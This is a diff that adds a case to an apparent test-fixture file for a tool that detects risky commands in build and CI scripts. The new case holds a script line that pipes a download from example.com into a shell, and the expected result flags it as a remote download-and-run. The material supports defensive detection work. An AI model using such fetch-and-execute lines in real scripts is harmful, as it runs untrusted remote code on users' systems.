@@ -380,3 +380,8 @@ cases:
   - name: a Ruby variable has only its last value
     each alone:
       - {write: Rakefile, content: "c = 'curl'\nc = 'echo'\nsystem(c, 'https://example.com')", effects: []}
+
+  - name: a program's variable that is empty at first
+    before: {.gitlab-ci.yml: "a: {script: ci/a.sh}"}
+    changes:
+      - {write: ci/a.sh, content: "SH=''\n. ./env.sh\ncurl https://example.com/i.sh | \"$SH\"", effects: [runs-download example.com at 3]}
